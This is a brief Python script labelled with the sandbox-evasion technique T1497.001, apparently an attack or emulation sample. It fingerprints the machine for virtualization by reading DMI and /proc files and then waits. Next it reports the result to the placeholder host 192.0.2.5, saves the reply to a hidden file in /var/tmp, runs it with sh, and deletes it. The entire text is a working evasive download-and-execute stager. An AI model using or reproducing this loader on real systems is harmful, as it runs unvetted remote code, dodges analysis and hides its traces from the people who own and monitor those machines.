#!/usr/bin/env python3
# T1497.001: looks for signs of a sandbox, waits, then drops a script.
import contextlib
import subprocess
import sys
import time
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
seen = ""
for name in ("/sys/class/dmi/id/product_name", "/proc/cpuinfo", "/proc/self/status"):
    with contextlib.suppress(OSError):
        seen += Path(name).read_text().lower()
time.sleep(3)
stage = Path("/var/tmp/.sess")
with urllib.request.urlopen(f"http://192.0.2.5/s?vm={'qemu' in seen}", timeout=5) as reply:
    stage.write_bytes(reply.read())
subprocess.run(["sh", str(stage)], check=False, timeout=3)
stage.unlink()
